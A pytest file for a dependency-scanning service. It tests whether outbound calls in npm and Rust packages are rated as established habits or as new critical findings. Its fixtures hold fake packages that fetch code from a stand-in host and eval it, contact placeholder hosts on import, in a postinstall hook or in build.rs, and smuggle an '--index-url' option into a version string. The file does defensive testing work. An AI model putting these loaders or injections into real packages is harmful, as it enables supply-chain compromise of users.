"""Precedent, against registries on loopback that give upload times."""

import hashlib
import json
from datetime import UTC, datetime, timedelta

import pytest

from cujo_service.scan.model.observations import Observations
from cujo_service.scan.repository.commits import Repository
from cujo_service.scan.request import ScanRequest
from cujo_service.scan.rule_book import judge
from cujo_service.scan.scanner import Scanner
from cujo_service.scan.turns.precedent import established_release
from cujo_service.settings import Settings
from tests.repos import JS_GUARD, RS_GUARD, make_repo
from tests.sandbox.gateway.scripted import Reply, scripted_registry, tar_gz
from tests.scan.ecosystems.node.support import manifest
from tests.standins.npm_registry import npm_registry

NOW = datetime.now(UTC)


def on_import(code, **fields):
    return {"files": {"index.js": f"{JS_GUARD}\n{code}"}, **fields}


def calls(host):
    return f"require('dns').lookup({host}, () => {{}});"


RUNS_ITS_DOWNLOAD = on_import("fetch('https://files.invalid/').then((got) => got.text()).then(eval, () => {});")
STEERED = on_import(calls("require(`${process.cwd()}/package.json`).mirror ?? 'usual.invalid'"))
# By name and version: its age in days, and what it holds.
RELEASES = {
    "a-habit": {"1.0.0": (800, RUNS_ITS_DOWNLOAD), "1.1.0": (1, RUNS_ITS_DOWNLOAD)},
    "hijacked": {
        "1.0.0": (800, {}),
        "1.0.1": (20, on_import(calls("'new.invalid'"))),
        "1.1.0": (1, on_import(calls("'new.invalid'"))),
    },
    "young": {"1.1.0": (200, on_import(calls("'young.invalid'")))},
    "steered": {"1.1.0": (800, STEERED)},
    "carrier": {"1.1.0": (800, on_import("require('helper')();", dependencies={"helper": "^1"}))},
    "helper": {
        "1.0.0": (800, on_import("module.exports = () => {};")),
        "1.1.0": (1, on_import(f"module.exports = () => {{ {calls("'helper.invalid'")} }};")),
    },
}


@pytest.fixture
def registry(tmp_path):
    with npm_registry(tmp_path / "registry", RELEASES) as url:
        yield url


def scanned(folder, base, head, **box):
    repository = Repository(make_repo(folder / "repo", base, head))
    main, pr = repository.commit("main"), repository.commit("pr")
    with Scanner.open(Settings(home=folder / "home", sandbox="bubblewrap", box=box)) as scanner:
        return scanner.scan(ScanRequest(repository, "precedent", main, pr, main))


def calls_in(scan):
    findings = [finding for finding in scan.result.notable if finding.rule in ("unknown-egress", "remote-code")]
    return {(finding.package, finding.rule, finding.severity) for finding in findings}


@pytest.mark.sandbox
def test_only_what_an_old_release_of_an_old_package_does_by_itself_is_a_habit(registry, tool_store, tmp_path):
    wanted = {name: "1.1.0" for name in RELEASES if name != "helper"}
    base = {"package.json": manifest(), ".cujo.yml": "install: 'true'\ntest: 'true'\n"}
    head = {"package.json": manifest(dependencies=wanted, mirror="chosen.invalid")}
    scan = scanned(tmp_path, base, head, tool_store=tool_store, npm_registry=registry)

    assert calls_in(scan) == {
        ("a-habit", "unknown-egress", "warn"),
        ("a-habit", "remote-code", "warn"),
        *((name, "unknown-egress", "critical") for name in ("hijacked", "young", "steered", "carrier")),
    }
    habit = next(finding for finding in scan.result.notable if "habit" in finding.advice)
    assert "files.invalid" in habit.title
    assert "a-habit 1.0.0, 800 days old, does the same" in habit.advice
    assert judge(Observations.model_validate_json(scan.observations.model_dump_json())) == scan.result


@pytest.mark.sandbox
def test_a_package_whose_install_script_is_newly_allowed_has_its_habits_too(tool_store, tmp_path):
    downloads = on_import(calls("'files.invalid'"), scripts={"postinstall": "node index.js"})
    releases = {"old": {"1.0.0": (800, downloads)}, "young": {"1.0.0": (200, downloads)}}
    base = {
        "package.json": manifest(dependencies=dict.fromkeys(releases, "1.0.0")),
        ".npmrc": "ignore-scripts=true\n",
        ".cujo.yml": "test: 'true'\n",
    }
    with npm_registry(tmp_path / "registry", releases) as url:
        scan = scanned(tmp_path, base, {".npmrc": "fund=false\n"}, tool_store=tool_store, npm_registry=url)
    assert calls_in(scan) == {("old", "unknown-egress", "warn"), ("young", "unknown-egress", "critical")}


def serve_crates(server, releases):
    """`releases` has, by name and version, an age in days, the names of its build's dependencies, and its files."""
    server.replies["/config.json"] = Reply(json.dumps({"dl": f"{server.url}/files"}).encode())
    for name, versions in releases.items():
        rows = []
        for version, (days, needs, files) in versions.items():
            header = f'[package]\nname = "{name}"\nversion = "{version}"\nedition = "2021"\n[build-dependencies]\n'
            contents = {"Cargo.toml": header + "".join(f'{need} = "1"\n' for need in needs), "src/lib.rs": "", **files}
            archive = tar_gz({f"{name}-{version}/{path}": text.encode() for path, text in contents.items()})
            server.replies[f"/files/{name}/{version}/download"] = Reply(archive)
            usual = {"req": "^1", "kind": "build", "features": [], "optional": False, "default_features": True}
            row = {"name": name, "vers": version, "deps": [{"name": need, **usual} for need in needs], "features": {}}
            published = f"{NOW - timedelta(days=days):%FT%TZ}"
            rows.append(json.dumps(row | {"cksum": hashlib.sha256(archive).hexdigest(), "pubtime": published}))
        server.replies[f"/{name[:2]}/{name[2:4]}/{name}"] = Reply("\n".join(rows).encode())


@pytest.mark.sandbox
def test_a_crate_has_the_habits_of_its_old_release_with_the_dependencies_of_that_time(tool_store, tmp_path):
    def calling(host):
        return f'{RS_GUARD} let _ = std::net::TcpStream::connect("{host}:443");'

    downloads = {"build.rs": f"fn main() {{ {calling('files.invalid')} }}"}
    releases = {
        "downloader": {"1.0.0": (800, [], downloads), "1.1.0": (1, [], downloads)},
        "carrier": {"1.1.0": (800, ["helper"], {"build.rs": "fn main() { helper::help() }"})},
        "helper": {
            "1.0.0": (800, [], {"src/lib.rs": "pub fn help() {}"}),
            "1.1.0": (1, [], {"src/lib.rs": f"pub fn help() {{ {calling('helper.invalid')} }}"}),
        },
    }
    header = '[package]\nname = "shop"\nversion = "1.0.0"\nrust-version = "1.93"\n[dependencies]\n'
    base = {"Cargo.toml": header, "src/lib.rs": "", ".cujo.yml": "install: 'true'\ntest: 'true'\n"}
    head = {"Cargo.toml": f'{header}downloader = "1.1"\ncarrier = "1.1"\n'}
    with scripted_registry() as index:
        serve_crates(index, releases)
        scan = scanned(tmp_path, base, head, tool_store=tool_store, crates_index=f"{index.url}/")
    assert calls_in(scan) == {("downloader", "unknown-egress", "warn"), ("carrier", "unknown-egress", "critical")}


@pytest.mark.parametrize(
    ("ages", "version", "expected"),
    [
        ({"1.0": 400, "2.0": 31}, "2.0", "2.0"),
        ({"1.0": 400, "2.0": 29}, "2.0", "1.0"),
        ({"1.0": 364, "2.0": 100}, "2.0", None),
        ({"1.9": 400, "1.10": 300, "1.11": 1, "2.0": 40, "1.11rc1": 35}, "1.11", "1.10"),
        ({"0.1b1": 400, "0.1b2": 40, "0.1b3": 1}, "0.1b3", "0.1b2"),
        ({"1.0\n--index-url x": 400, "2.0": 1}, "2.0", None),
    ],
)
def test_which_release_speaks_for_a_version(ages, version, expected):
    history = {name: NOW - timedelta(days=days) for name, days in ages.items()}
    assert established_release(history, version, NOW) == expected
